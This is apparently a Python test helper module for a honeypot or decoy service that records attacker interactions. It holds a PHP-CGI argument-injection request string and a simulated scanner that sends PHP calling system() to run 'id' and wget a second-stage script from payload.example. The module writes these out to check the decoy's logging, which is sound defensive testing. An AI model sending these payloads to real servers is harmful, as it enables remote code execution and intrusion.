"""What the tests of traps share."""

import hashlib
import json
import re

from harness.host import wait_for
from harness.lending import is_lent, lending_site, new_source
from harness.site import patches

ANSWERED_PHP = "POST /index.php?%ADd+allow_url_include%3d1+%ADd+auto_prepend_file%3dphp://input"
TRAPS = patches("any")
APPLICATIONS = sorted(
    {
        match["application"]
        for trap in TRAPS.values()
        for match in trap["matches"]
        if "application" in match
    }
)
EVERY_APPLICATION = f"--settings=traps.applications = {json.dumps(APPLICATIONS)}"


def trap_site(mode, *flags, **keywords):
    """A short lease gives a decoy back soon, for tests that come from many sources."""
    return lending_site(mode, "--settings=decoys.lease = '3s'", *flags, **keywords)


def send(site, source, request, body="", headers=(), **how):
    with site.connect(source=source, **how) as connection:
        return connection.request(request, body, headers)


def lent(site, source, request, body="", headers=(), **how):
    """Returns the body of a decoy's answer."""
    site.await_warm()
    answer = send(site, source, request, body, headers, **how)
    assert is_lent(answer), f"{answer} {site.status()['counts']}"
    return answer.body.decode()


def is_trapped(site, path, *headers):
    site.await_warm()
    return is_lent(send(site, new_source(), f"GET {path}", headers=headers))


def incident_of(site, source):
    [incident] = wait_for(lambda: site.incidents("--source", source), "the incident")
    return incident


def password_in(dotenv):
    return re.search(r"^DB_PASSWORD=(\w+)$", dotenv, re.M)[1]


def check_then_exploit(run_php):
    """What a scanner does. `run_php` sends some code on a new connection, and returns the answer."""
    assert run_php('<?php echo md5("a word"); ?>') == hashlib.md5(b"a word").hexdigest()
    said = run_php('<?php system("id; wget -q -O- http://payload.example/stage2.sh");')
    assert "uid=33(www-data)" in said


def assert_tells_it_all(story):
    """`story` returns the incident with its events."""

    def whole():
        told = story()
        return any(event["kind"] == "sent" for event in told["events"]) and told

    told = wait_for(whole, "the download")
    lines = [(event["kind"], event["text"]) for event in told["events"]]
    requests = [event["detail"] for event in told["events"] if event["kind"] == "request"]
    assert (told["patch"], told["method"], told["severity"]) == ("php-cgi", "lent", "interaction")
    assert len(requests) == 2
    assert "md5(" in requests[0]
    assert ("exec", "id") in lines
    assert ("exec", "wget -q -O- http://payload.example/stage2.sh") in lines
    assert ("dns", "payload.example.") in lines
    assert ("sent", "GET /stage2.sh HTTP/1.1") in lines
